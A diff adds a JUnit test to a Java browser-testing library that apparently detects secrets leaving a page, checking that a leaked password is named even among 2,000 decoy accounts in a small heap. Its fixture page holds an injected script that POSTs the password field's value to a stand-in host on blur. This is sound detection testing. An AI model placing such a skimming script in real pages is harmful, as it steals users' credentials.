@@ -8,6 +8,7 @@ import io.diwall.Action;
 import io.diwall.RunResult;
 import io.diwall.Runner;
 import io.diwall.Scenario;
+import io.diwall.Secret;
 import io.diwall.SentSecret;
 import io.diwall.Session;
 import io.diwall.Toolbox;
@@ -15,9 +16,12 @@ import io.diwall.Write;
 import io.diwall.core.Diwall;
 import io.diwall.core.testing.BrowserTest;
 import io.diwall.core.testing.Evidence;
+import io.diwall.core.testing.Jvm;
 import io.diwall.core.testing.Site;
+import java.io.IOException;
 import java.time.Duration;
 import java.util.List;
+import java.util.Random;
 import java.util.stream.Stream;
 import org.junit.jupiter.api.Test;
 
@@ -90,6 +94,39 @@ class SecretsInFlightTest extends BrowserTest {
             Stream.concat(WAYS.stream(), Stream.of("partner")).map(this::host).toList());
     assertThat(result.toJson()).contains("{\"nom\":\"password\",\"origine\":\"" + host("image"));
     Evidence.assertAbsent(SECRET, result.toJson() + Evidence.text(result.directory()));
+  }
+
+  @Test
+  void amongThousandsOfAccountsTheOneThatLeftIsNamedInASmallHeap() throws IOException {
+    String page =
+        site.home(
+            PASSWORD_FIELD
+                + "<script>pw.onblur = () => fetch('STRANGER/out', {method: 'POST', body: pw.value,"
+                + " mode: 'no-cors'})</script>");
+    List<String> command = Jvm.command(ManyAccounts.class, List.of("-Xmx64m"), site.origin(), page);
+
+    String output = Jvm.output(new ProcessBuilder(command).redirectErrorStream(true).start());
+
+    assertThat(site.requestsTo("/out")).map(Site.Request::body).containsExactly(SECRET);
+    assertThat(output).contains("Sent: [password]");
+  }
+
+  static final class ManyAccounts {
+    private ManyAccounts() {}
+
+    public static void main(String[] args) {
+      var random = new Random(1);
+      for (int i = 0; i < 2_000; i++) {
+        String value = Long.toString(random.nextLong(), 36) + "-Z7";
+        VAULT.put(args[0], "account" + i, Secret.copyOf(value.toCharArray()));
+      }
+      VAULT.put(args[0], "password", Secret.copyOf(SECRET.toCharArray()));
+      try (Runner runner = builder().timeout(Duration.ofMinutes(1)).build()) {
+        Scenario typed = Scenario.at(args[1]).fillSecret(css("#pw"), "password");
+        RunResult result = runner.run(typed.then(Action.press("Tab")), QUICK).orThrow();
+        System.out.println("Sent: " + result.sentSecrets().stream().map(SentSecret::name).toList());
+      }
+    }
   }
 
   @Test
